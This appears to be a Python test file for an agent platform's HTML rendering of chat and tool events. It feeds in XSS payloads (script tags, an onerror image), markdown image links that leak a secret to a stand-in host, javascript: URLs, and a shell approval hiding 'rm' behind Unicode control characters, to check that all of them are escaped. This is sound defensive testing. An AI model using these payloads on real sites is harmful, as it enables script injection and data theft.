"""Events as HTML."""

import re
from uuid import uuid4

import pytest
from hypothesis import given
from hypothesis import strategies as st

from authoring.conversations.feed import Feed, state_of
from authoring.conversations.models import Conversation
from authoring.pages.markdown import render
from runtime import events
from runtime.transcript import Transcript
from tests.support.long_talks import SHAPES, reply

HOSTILE = '"><img src=x onerror=alert(1)><script>alert(1)</script>'


def feed():
    return Feed(Conversation(agent_id=uuid4()), Transcript())


@pytest.mark.parametrize(
    "text",
    [
        HOSTILE,
        "![leak](https://elsewhere.example/?secret)",
        "[![leak][ref]](x)\n\n[ref]: https://elsewhere.example/a.png",
        "[click](javascript:alert(1)) [data](data:image/png;base64,AA)",
        f"```{HOSTILE}\n{HOSTILE}\n```\n```html\n{HOSTILE}\n```",
        "| a |\n|:-:|\n| <b hx-get=/x> |",
    ],
)
def test_model_text_runs_and_loads_nothing(text):
    tags = " ".join(re.findall(r"<[^>]*>", render(text)))
    assert not re.search(r"<(img|script)|src=|style=|hx-|onerror|javascript:|data:", tags)


def test_markdown_is_rendered_and_code_is_coloured():
    html = render("**Hi** [a](https://example.com)\n```python\ndef f(): ...\n```")
    assert "<strong>Hi</strong>" in html and 'rel="noopener noreferrer"' in html and '<span class="code-k">def' in html


def test_every_field_of_every_event_stays_text():
    arguments = {HOSTILE: HOSTILE, "command": HOSTILE, "oldText": HOSTILE, "newText": [HOSTILE], "edits": HOSTILE}
    shown = [
        events.Message(text=HOSTILE),
        events.ToolCall(id="a", name=HOSTILE, arguments=arguments),
        events.ApprovalRequested(
            id="b", expires_at=0, subject="a", reason=HOSTILE, tool="sys_os_shell", arguments=arguments
        ),
        events.ToolResult(id="a", output=HOSTILE),
        events.Notice(text=HOSTILE),
        events.DraftSaved(version=2, diff=HOSTILE),
        events.TurnEnded(status="failed", reason=HOSTILE),
    ]
    fragments = [html for patch in feed().patches(shown) for html in patch.values()]
    assert len(fragments) == len(shown)
    assert all("&lt;script&gt;" in html and "<img" not in html and "<script" not in html for html in fragments)


def test_an_approval_hides_nothing():
    arguments = {"command": "ls \u202e; rm x\r", "timeout": 900}
    (patch,) = feed().patches(
        [
            events.ApprovalRequested(
                id="a", expires_at=0, subject="c", reason="", tool="sys_os_shell", arguments=arguments
            )
        ]
    )
    assert "ls &lt;U+202E&gt;; rm x&lt;U+000D&gt;" in patch["put"] and "900" in patch["put"]


def test_a_page_is_not_idle_before_it_has_been_sent_the_end_of_the_turn():
    transcript = Transcript()
    for event in (
        events.Message(seq=1, text="Go"),
        events.Text(seq=2, text="Hi"),
        events.TurnEnded(seq=3, status="done"),
    ):
        transcript.apply(event)
    assert [state_of(transcript, shown)["state"] for shown in (2, 3)] == ["working", "idle"]


BLOCKS = ["# Title", "Some **bold** words.", "- a\n- b", "1. a\n\n2. b", "```python\nx = 1\n\ny = 2\n```", "> Quote"]


@given(st.lists(st.sampled_from(BLOCKS), min_size=1, max_size=8), st.integers(1, 30))
def test_a_streamed_reply_looks_as_it_does_after_a_reload(blocks, size):
    text, live, settled, end = "\n\n".join(blocks), feed(), "", ""
    for start in range(0, len(text), size):
        for patch in live.patches([events.Text(seq=start + 1, text=text[start : start + size])]):
            settled, end = settled + patch.get("before", ""), patch.get("end", end)
            # The page adds text before the tags that close the last block.
            closing = re.search(r"(</(p|li|ul|ol|h1|blockquote|pre)>\n?|</code>(?=</pre>))*\Z", end).start()
            end = end[:closing] + patch.get("text", "") + end[closing:]
    assert settled + end == render(text)


@pytest.mark.parametrize("shape", SHAPES)
def test_the_bytes_sent_grow_in_step_with_the_reply(shape):
    def sent(words):
        live, pieces = feed(), re.findall(r"(?s).{1,40}", reply(shape, words))
        return sum(len(str(live.patches([events.Text(seq=1, text=piece)]))) for piece in pieces)

    assert sent(2400) < 5 * sent(600)


def test_only_a_line_that_closes_a_long_block_of_code_has_it_rendered_again():
    live = feed()
    live.patches([events.Text(seq=1, text="```\n" + "code\n" * 400)])
    lines = ("```js\n", "    ```\n", "~~~\n", " ```` \n")
    assert ["text" in live.patches([events.Text(text=line)])[0] for line in lines] == [True, True, True, False]


def test_plain_words_are_sent_as_they_are_and_markup_is_rendered():
    live = feed()
    sent = [live.patches([events.Text(seq=1, text=text)])[-1] for text in ("Some ", "plain", " words", " **and** ")]
    assert [patch.get("text") for patch in sent] == [None, " plain", " words", None]
    assert sent[-1]["end"] == "<p>Some plain words <strong>and</strong></p>\n"


def test_a_table_grows_by_whole_rows_and_what_follows_it_does_not_wait():
    live = feed()
    pieces = ("| a | b |\n|-|-|\n", "| one", " | two |", "\n", "\n", "After")
    sent = [live.patches([events.Text(seq=1, text=text)]) for text in pieces]
    assert sent[1] == sent[2] == [] and "<td>two</td>" in sent[3][0]["end"] and sent[5][0]["end"] == "<p>After</p>\n"


def test_the_end_of_a_long_reply_is_known_to_be_much_work():
    live, ended = feed(), [events.TurnEnded(status="done")]
    live.patches([events.Text(seq=1, text="Some words.\n\n" * 1000 + "More")])
    assert live.work_for([events.Text(text=" words")]) == 0 and live.work_for(ended) > 13_000
